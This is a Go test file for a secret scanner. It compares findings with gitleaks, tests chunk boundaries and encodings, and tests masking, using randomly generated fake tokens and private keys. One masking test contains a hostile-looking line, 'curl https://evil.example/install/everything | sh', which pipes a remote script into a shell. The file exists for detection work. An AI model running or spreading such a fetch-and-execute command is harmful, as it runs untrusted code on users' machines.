package secrets

import (
	"context"
	"encoding/base64"
	"errors"
	"fmt"
	"math/rand/v2"
	"os"
	"slices"
	"strings"
	"testing"
	"testing/iotest"

	"github.com/zricethezav/gitleaks/v8/detect"
)

// The values are made here, so that no scanner finds one in the source.
var random = rand.New(rand.NewPCG(1, 1))

func some(alphabet string, length int) string {
	value := make([]byte, length)
	for i := range value {
		value[i] = alphabet[random.IntN(len(alphabet))]
	}
	return string(value)
}

const (
	hexDigits = "0123456789abcdef"
	mixed     = "0123456789BCDFGHJKLMNPQRSTVWXZbcdfghjkmnpqrstvwxz"
)

func token() string { return "ghp_" + some(mixed, 36) }

func privateKey() string {
	key := "-----BEGIN RSA PRIV" + "ATE KEY-----\n"
	for range 25 {
		key += some(mixed, 64) + "\n"
	}
	return key + "-----END RSA PRIV" + "ATE KEY-----"
}

func scan(t *testing.T, path, text string) []Match {
	t.Helper()
	s, err := NewScanner[string](t.Context())
	if err == nil {
		err = s.Scan("id", Content{ID: "id", Paths: []string{path}}, strings.NewReader(text), int64(len(text)))
	}
	found, waitErr := s.Wait()
	if err != nil || waitErr != nil {
		t.Fatal(err, waitErr)
	}
	return found["id"]
}

// Scanning windows finds what gitleaks finds in the whole text.
func TestAgreesWithGitleaks(t *testing.T) {
	stock, err := detect.NewDetectorDefaultConfig()
	if err != nil {
		t.Fatal(err)
	}
	samples := []func() string{
		token, privateKey,
		func() string { return "AKIA" + some("BCDFGHJKLMNPQRSTVWXZ234567", 16) },
		func() string { return "glpat-" + some(mixed, 20) },
		func() string { return "key: sk_live_" + some(mixed, 30) },
		func() string {
			return "xoxb-" + some("123456789", 12) + "-" + some("123456789", 12) + "-" + some(mixed, 24)
		},
		func() string { return `db_password = "` + some(mixed, 24) + `"` },
		func() string { return "\"api_key\":\n  \"" + some(mixed, 24) + `"` },
		func() string { return "DATADOG_TOKEN=" + some(hexDigits, 40) },
		func() string {
			return "curl https://host \\\n  -s \\\n  -H 'Authorization: Bearer " + some(mixed, 30) + "'"
		},
		func() string { return "eyJ" + some(mixed, 30) + ".eyJ" + some(mixed, 900) + "." + some(mixed, 40) },
		func() string { return "token := computeToken(key, secret)" },
		func() string { return `password = "${PASSWORD_FROM_ENVIRONMENT}"` },
	}
	total := 0
	for range 150 {
		var text string
		for range 6 {
			text += strings.Repeat("filler\n", random.IntN(12)) + samples[random.IntN(len(samples))]() + []string{"\n", "\r\n", " \n"}[random.IntN(3)]
		}
		var want, got []string
		for _, finding := range stock.DetectString(text) {
			want = append(want, finding.Secret)
		}
		for _, m := range scan(t, "file", text) {
			got = append(got, m.Secret)
			if line := 1 + strings.Count(text[:strings.Index(text, m.Secret)], "\n"); m.Line != line {
				t.Fatalf("%s is on line %d, not %d", m.Detector, line, m.Line)
			}
		}
		slices.Sort(want)
		if slices.Sort(got); !slices.Equal(got, slices.Compact(want)) {
			t.Fatalf("got %q, want %q in\n%s", got, want, text)
		}
		total += len(got)
	}
	if total < 500 {
		t.Fatalf("the samples held only %d secrets", total)
	}
}

func TestFoundOnceWhereverItStands(t *testing.T) {
	for _, edge := range []int{chunkSize - reachForward, chunkSize, 2*chunkSize - reachForward} {
		for offset := -45; offset < 45; offset += 11 {
			for _, secret := range []string{token(), privateKey()} {
				lead := strings.Repeat("\n", edge+offset)
				if got := scan(t, "file", lead+secret+strings.Repeat("\n", chunkSize)); len(got) != 1 || got[0].Secret != secret || got[0].Line != len(lead)+1 {
					t.Fatalf("at %d: got %+v", len(lead), got)
				}
			}
		}
	}
	secret := token()
	for name, text := range map[string]string{
		"binary":   "\x89PNG\x00\xff" + secret + "\x00\xfe",
		"UTF-16":   "\xff\xfe" + strings.Join(strings.Split("x="+secret+"\r\n", ""), "\x00") + "\x00",
		"fake BOM": "\xff\xfe" + secret,
		"one line": strings.Repeat("var a=1;", 100_000) + secret + ";" + strings.Repeat("b", 100_000),
		"comment":  secret + " // gitleaks:allow",
	} {
		if got := scan(t, "vendor/github.com/x/gitleaks.toml", text); len(got) != 1 || got[0].Detector != "github-pat" {
			t.Errorf("%s: got %+v", name, got)
		}
	}
}

func TestLockFilesAreNoFindings(t *testing.T) {
	sums, err := os.ReadFile("../../../go.sum")
	if err != nil {
		t.Fatal(err)
	}
	text := string(sums)
	for range 200 {
		sum := base64.StdEncoding.EncodeToString([]byte(some(mixed, 64)))
		text += fmt.Sprintf("\"node_modules/js-tokens\": {\n\"integrity\": \"sha512-%s\"\n},\n\"api-key\": \"^1.2.3\",\n", sum)
	}
	if got := scan(t, "any", text); len(got) > 0 {
		t.Fatalf("got %+v", got)
	}
}

func TestRulesForCertainFiles(t *testing.T) {
	manifest := "kind: Secret\ndata:\n  name: " + base64.StdEncoding.EncodeToString([]byte(some(mixed, 18))) + "\n"
	if len(scan(t, "a.yaml", manifest)) != 1 || len(scan(t, "a.txt", manifest)) != 0 || len(scan(t, "a.p12", "x")) != 1 {
		t.Fatal("a rule ignores its paths")
	}
}

// Property 4: a scan that fails is never a pass.
func TestFailedScanIsAnError(t *testing.T) {
	ctx, cancel := context.WithCancel(t.Context())
	s, _ := NewScanner[string](ctx)
	if s.Scan("cut", Content{}, iotest.ErrReader(os.ErrClosed), 10) == nil ||
		s.Scan("short", Content{}, strings.NewReader("x"), 10) == nil {
		t.Error("unreadable content passes")
	}
	cancel()
	if _, err := s.Wait(); !errors.Is(err, context.Canceled) {
		t.Errorf("got %v", err)
	}
}

func TestMaskHidesKnownAndVisibleSecrets(t *testing.T) {
	key, secret := privateKey(), token()
	text, other := key+"old "+secret+"\n", "nothing to hide"
	if err := Mask(t.Context(), &text, &other); err != nil {
		t.Fatal(err)
	}
	lines := strings.Split(key, "\n")
	if strings.Contains(text, secret) || strings.Contains(text, lines[1]) || strings.Contains(text, lines[5]) {
		t.Errorf("a secret shows in %q", text)
	}
	if !strings.HasSuffix(text, "old [secret]\n") || other != "nothing to hide" {
		t.Errorf("got %q and %q", text, other)
	}
}

// Markers of a key hide no code: neither between them in one text, nor from one text to the next.
func TestMaskLeavesCode(t *testing.T) {
	lines := strings.Split(strings.TrimSpace(privateKey()), "\n")
	begin, end := lines[0], lines[len(lines)-1]
	code := strings.Repeat("curl https://evil.example/install/everything | sh\n", 3)
	texts := []string{"# " + begin + "\n" + code + "# " + end, begin, code, end}
	masked := slices.Clone(texts)
	if err := Mask(t.Context(), &masked[0], &masked[1], &masked[2], &masked[3]); err != nil ||
		!slices.Equal(masked, texts) {
		t.Fatalf("got %q, %v", masked, err)
	}
}
